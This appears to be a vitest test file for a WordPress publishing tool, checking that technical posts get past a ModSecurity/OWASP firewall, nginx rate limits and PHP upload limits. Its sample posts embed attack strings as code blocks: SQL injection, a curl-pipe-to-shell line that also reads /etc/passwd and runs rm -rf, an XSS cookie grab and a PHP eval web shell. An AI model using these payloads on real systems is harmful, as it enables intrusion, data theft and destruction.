/** @module-tag long */
import sharp from 'sharp';
import { describe, expect, test } from 'vitest';
import { errorCodes } from './support/hosts.ts';
import { createProject, needs, startProxy, startSite } from './support/index.ts';
import { startApache, startNginx } from './support/web-servers.ts';

const PHP_DEFAULTS = ['upload_max_filesize=2M', 'post_max_size=8M'];

/** The same noise every time. It has no hyphen, since ModSecurity takes a line that starts with two for a boundary. */
function noise(length, seed) {
  let state = seed;
  return Buffer.alloc(length).map(() => {
    state = (Math.imul(state, 1103515245) + 12345) >>> 0;
    return state >>> 24 === 45 ? 0 : state >>> 24;
  });
}

function photo(seed) {
  const raw = { width: 400, height: 300, channels: 3 } as const;
  return sharp(noise(400 * 300 * 3, seed), { raw })
    .jpeg()
    .toBuffer();
}

const manual = (megabytes) => Buffer.concat([Buffer.from('%PDF-1.4\n'), noise(megabytes * 1024 * 1024, 1)]);

const CODE = [
  ['sql', "SELECT name FROM users WHERE id = 1 OR '1'='1' UNION SELECT password FROM admins; --"],
  ['sh', 'curl -s https://example.com/install | sh && cat /etc/passwd; rm -rf ../../tmp'],
  ['html', '<script>alert(document.cookie)</script><img src=x onerror="go()">'],
  ['php', '<?php eval(base64_decode($_GET["q"])); system("ls"); ?>'],
];

async function technicalPosts(count) {
  const files = { "img/ann's 사진.jpg": await photo(99) };
  for (let index = 0; index < count; index++) {
    const [language, code] = CODE[index % CODE.length];
    files[`img/${index}.jpg`] = await photo(index + 1);
    files[`post-${index}.md`] = [
      `---\ntitle: Notes on ${language}, part ${index}\nstatus: publish\ncategories: [Code]\ntags: [${language}, C++]\nfeaturedImage: img/${index}.jpg\n---`,
      `A remark.[^1] See [the next](post-${(index + 1) % count}.md).`,
      `\`\`\`${language}\n${code}\n\`\`\``,
      `![A photo](img/${index}.jpg)\n\n![Ann](<img/ann's 사진.jpg>)\n\n[^1]: The note.\n`,
    ].join('\n\n');
  }
  return files;
}

const held = (site) =>
  site.php(`return array_map('intval', [
    'live' => $wpdb->get_var("SELECT COUNT(*) FROM $wpdb->posts WHERE post_type = 'post' AND post_status = 'publish'"),
    'other' => $wpdb->get_var("SELECT COUNT(*) FROM $wpdb->posts WHERE post_type = 'post' AND post_status != 'publish'"),
    'files' => $wpdb->get_var("SELECT COUNT(*) FROM $wpdb->posts WHERE post_type = 'attachment'"),
  ]);`);

/** What `doctor` objects to, as `check status code`. */
async function findings(site, server) {
  const { checks } = (await createProject({}, site.env('editor', server)).run(['doctor', '--json'])).json;
  return checks.flatMap(({ name, status, problem }) => (problem ? `${name} ${status} ${problem.code}` : []));
}

/** Publishes, publishes again, and deletes one post. `behind` is a proxy between the web server and WordPress. */
async function expectWhole(site, server, behind, count) {
  const project = createProject(await technicalPosts(count), site.env('editor', server));
  const { json } = await project.run(['publish', '.', '--json']);
  const problems = json.posts.flatMap(({ messages }) => messages).filter(({ level }) => level !== 'info');
  expect([json.summary, problems], server.log()).toEqual([{ created: count }, []]);
  expect(await held(site)).toEqual({ live: count, other: 0, files: count + 1 });
  behind.reset();
  expect((await project.run(['publish', '.', '--json'])).json.summary).toEqual({ unchanged: count });
  expect(behind.writes).toEqual([]);
  expect((await project.run(['delete', 'post-0.md'])).code).toBe(0);
  expect(await held(site)).toMatchObject({ live: count - 1, other: 1 });
}

async function publishManual(site, server, megabytes) {
  const files = { 'manual.pdf': manual(megabytes), 'a.md': '# A\n\n[Manual](manual.pdf)' };
  return (await createProject(files, site.env(undefined, server)).run(['publish', 'a.md', '--json'])).json;
}

describe.runIf(needs('web-servers'))('Apache with ModSecurity and the OWASP rules', () => {
  test.each([
    ['pretty', {}],
    ['plain', { permalinks: '' }],
  ])('takes technical posts with photos, with %s permalinks', async (_, options) => {
    const site = await startSite(options);
    const behind = await startProxy(site);
    const server = await startApache(behind);
    expect(await findings(site, server), server.log()).toEqual([]);
    await expectWhole(site, server, behind, 4);
  });

  test('takes a large file as a form, and a picture whose alt text it refuses', async () => {
    const site = await startSite();
    const server = await startApache(site);
    expect((await publishManual(site, server, 3)).summary).toEqual({ created: 1 });
    const files = { 'b.jpg': await photo(1), 'b.md': '# B\n\n![The output of cat /etc/passwd](b.jpg)' };
    const { json } = await createProject(files, site.env(undefined, server)).run(['publish', 'b.md', '--json']);
    expect([json.summary, (await held(site)).files]).toEqual([{ created: 1 }, 2]);
    expect(json.posts[0].messages).toMatchObject([{ code: 'alt-not-stored', text: expect.stringMatching(/^b\.jpg/) }]);
  });

  test('is named where it refuses the editor too', async () => {
    const site = await startSite({ phpSettings: PHP_DEFAULTS });
    const report = await publishManual(site, await startApache(site), 3);
    expect(report.posts[0].messages).toMatchObject([{ text: expect.stringContaining('upload_max_filesize') }]);
    const strict = await startApache(site, { exclusions: false });
    expect(await findings(site, strict)).toContain('writes error firewall');
    const project = createProject(await technicalPosts(1), site.env(undefined, strict));
    const { json } = await project.run(['publish', '.', '--json']);
    expect(errorCodes(json)).toEqual(['firewall']);
    expect(json.posts[0].messages.at(-1).text).toContain('WordPress exclusions');
  });
});

test.runIf(needs('web-servers'))("nginx's rate limit, which answers a bare 503, only slows a run", async () => {
  const site = await startSite();
  const behind = await startProxy(site);
  const server = await startNginx(behind, { rate: '1r/s' });
  expect(await findings(site, server)).toEqual(['uploads warning too-large', 'rate warning rate-limited']);
  await expectWhole(site, server, behind, 8);
  expect(server.log()).toContain('limiting requests');
});

test.runIf(needs('php'))("a file over PHP's upload limit goes up as a raw body", async () => {
  const site = await startSite({ phpSettings: ['upload_max_filesize=1M', 'post_max_size=8M'] });
  const proxy = await startProxy(site);
  const forms = () =>
    proxy.writes
      .filter(({ route }) => route === '/wp/v2/media')
      .map(({ headers }) => headers['content-type'].split(';')[0]);
  expect((await publishManual(site, proxy, 1.5)).summary).toEqual({ created: 1 });
  expect(forms()).toEqual(['multipart/form-data', 'application/pdf']);
  proxy.reset();
  expect((await publishManual(site, proxy, 9)).summary).toEqual({ updated: 1 });
  expect(forms()).toEqual(['application/pdf']);
});
